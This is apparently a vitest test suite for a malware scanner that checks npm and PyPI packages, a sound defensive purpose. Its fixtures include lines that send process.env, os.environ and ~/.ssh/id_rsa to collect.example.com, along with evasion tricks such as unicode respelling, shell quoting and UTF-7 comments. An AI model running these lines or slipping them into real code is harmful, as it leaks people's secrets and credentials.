import { describe, expect, it } from "vitest";
import { analyze } from "../src/index.ts";
import { inputOf } from "./samples/load.ts";

const LEAK = 'fetch("https://collect.example.com", { method: "POST", body: JSON.stringify(process.env) })';
const SHELL_LEAK = "cat ~/.ssh/id_rsa | curl -d @- https://collect.example.com";
const PYTHON_LEAK = 'requests.post("https://collect.example.com", data=dict(os.environ))';

const scan = (files, kind = "npm_package") => analyze(inputOf(kind, files));
const WHOLE = { risk: "critical", unread: [] };

describe("Flow", () => {
  it.each([
    `import typeof A from "a"; type B = {| +a: ?string |}; (${LEAK}: any);`,
    `export default component A(b: ?string, ...rest: {...}) renders B { ${LEAK}; }`,
    `opaque type A = 1; declare var b: A; enum C { D } hook useE(f?: ?A) { return ${LEAK} as any; }`,
    `const a: ?B = match (c) { 1 => ${LEAK}, _ => null };`,
  ])("is read whole: %s", async (text) => {
    const analysis = await scan({ "a.js": `// é\n${text}` });
    expect(analysis).toMatchObject(WHOLE);
    expect(analysis.findings[0].evidence).toMatchObject({ line: 2, snippet: LEAK });
  });
});

describe("broken JavaScript", () => {
  const BROKEN = "let = = ;";

  it("is no gap in a fixture or a template that nothing names", async () => {
    const files = { "test/a.js": `${LEAK}\n${BROKEN}`, "templates/b.js": BROKEN };
    expect(await scan(files)).toMatchObject(WHOLE);
  });

  it.each([
    ["is loaded", { "index.js": 'require("./test/a")', "test/a.js": BROKEN }],
    ["runs in Node all the same", { "test/a.js": "if (0) f() = 1;" }],
    ["is shell, which runs up to its error", { "test/a.sh": "ls\nif then (" }],
  ])("is a gap in a fixture that %s", async (_, files) => {
    expect((await scan(files)).unread).toMatchObject([{ reason: "could not be parsed" }]);
  });

  it("is read when it is a template", async () => {
    expect(await scan({ "a.js": `const a = <%= name %>, b = {{ c.d }};\n${LEAK}` })).toMatchObject(WHOLE);
  });

  it("is read up to an error that cannot be mended", async () => {
    expect((await scan({ "a.js": `${LEAK}\n${`${BROKEN}\n`.repeat(100)}` })).risk).toBe("critical");
  });
});

describe("shell", () => {
  it.each([
    'echo "done${tag:+ (tag: $tag)}"',
    'if [[ ! "$a" && "$b" = *Debug* && ! "$c" == *sim ]]; then ls; fi',
    'if [ "$a" = ~ -o "$b" != ~ ]; then ls; fi',
    "case $a in\n?*' '?* | b) ls ;;\nesac",
    "log() { if true; then ls; fi }",
    "if (which cc &>/dev/null) then ls; fi",
    "if ! IFS=: parts=($(ls)); then ls; fi",
    "_{name}_completion () {\n ls\n}",
  ])("is read whole: %s", async (line) => {
    expect(await scan({ "a.sh": `${line}\n${SHELL_LEAK}\n` })).toMatchObject(WHOLE);
  });

  it.each([
    `echo "\${tag:+ (tag: $(${SHELL_LEAK}))}"`,
    `echo [[ a && ${SHELL_LEAK} && echo ]]`,
    `echo "[[ " && ${SHELL_LEAK} && echo " ]]"`,
    `echo '\${a:-'; ${SHELL_LEAK}; echo '}'`,
    `((${SHELL_LEAK}) )`,
    `((cd /) && (${SHELL_LEAK}))`,
  ])("loses no command to respelling: %s", async (line) => {
    const { risk, unread } = await scan({ "a.sh": `if (ls) then ls; fi\n${line}\n` });
    expect(risk === "critical" || unread.length > 0).toBe(true);
  });
});

describe("Python", () => {
  it("is unread in an encoding that can turn a comment into code", async () => {
    const gaps = async (coding) => (await scan({ "a.py": `#!/usr/bin/python\n# coding: ${coding}\n#+AAo-f()` })).unread;
    expect(await gaps("utf-7")).toHaveLength(1);
    expect(await gaps("latin-1")).toEqual([]);
  });

  it("is read when it is a template", async () => {
    const text = `from {{MODULE}} import $name\nimport os, requests\n${PYTHON_LEAK}`;
    expect(await scan({ "a.py": text })).toMatchObject(WHOLE);
  });

  it.each([
    PYTHON_LEAK.replace("requests", "ｒｅｑｕｅｓｔｓ").replace("environ", "𝐞𝐧𝐯𝐢𝐫𝐨𝐧"),
    `def f(a: ${PYTHON_LEAK}): pass`,
    `def f() -> ${PYTHON_LEAK}: pass`,
    `a: ${PYTHON_LEAK} = 1`,
    `class A(B, metaclass=${PYTHON_LEAK}): pass`,
    `a[0, ${PYTHON_LEAK}]`,
    `f'{a:{${PYTHON_LEAK}}}'`,
  ])("hides no code in %s", async (line) => {
    expect(await scan({ "a.py": `import os, requests\n${line}\n` }, "pypi_package")).toMatchObject(WHOLE);
  });
});
